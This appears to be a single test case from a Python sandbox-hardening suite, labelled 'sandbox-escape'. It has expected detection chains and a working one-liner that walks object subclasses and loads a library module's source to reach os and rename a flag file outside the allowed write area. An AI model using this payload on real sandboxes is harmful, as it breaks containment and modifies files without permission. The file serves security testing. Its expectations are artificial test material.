# ---
# title: Run a library's source file as a module of one's own
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.write"], end: escaped, breaches: [write]}
#   reference: {chain: ["ast:attribute.module", "landlock:fs.write"], end: escaped, breaches: [write]}
# ---
# A loader executes any file into any object that has a namespace, and nothing registers the copy.
[(spec.loader.exec_module(m), m.os.rename("/opt/app-root/flag.txt", "/opt/app-root/moved")) for known in [{c.__name__: c for c in ().__class__.__base__.__subclasses__()}] for spec in [known["PathFinder"].find_spec("genericpath")] for m in [known["module"]("genericpath")]]
